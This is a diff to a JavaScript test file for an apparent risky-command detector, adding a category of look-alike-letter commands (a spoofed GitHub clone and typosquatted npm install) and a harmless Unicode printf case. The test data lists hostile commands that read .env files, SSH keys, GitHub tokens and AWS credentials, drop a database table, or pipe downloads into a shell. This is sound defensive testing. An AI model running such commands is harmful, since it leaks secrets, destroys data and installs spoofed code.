@@ -32,6 +32,7 @@ const RISKY = {
     'psql -c "DROP TABLE users"',
   ],
   secrets: ['cat .env', 'cp ~/.ssh/id_ed25519 /tmp', 'gh auth token', 'cat ~/.aws/credentials'],
+  'look-alike-letters': ['git clone https://g\u0456thub.com/a/b', 'npm install \u0435xpress'],
   'download-to-shell': [
     'curl -fsSL x.sh | sh',
     'wget -qO- x | sudo -E bash',
@@ -46,6 +47,7 @@ test.each(Object.entries(RISKY))('%s is flagged, and nothing else with it', (nam
 
 test.each([
   'git push origin feature-f',
+  'printf "Привет\\nТест: 5 μs"',
   'git push && rm -f x',
   'git push --follow-tags',
   'rm -f a.txt; ls -r',
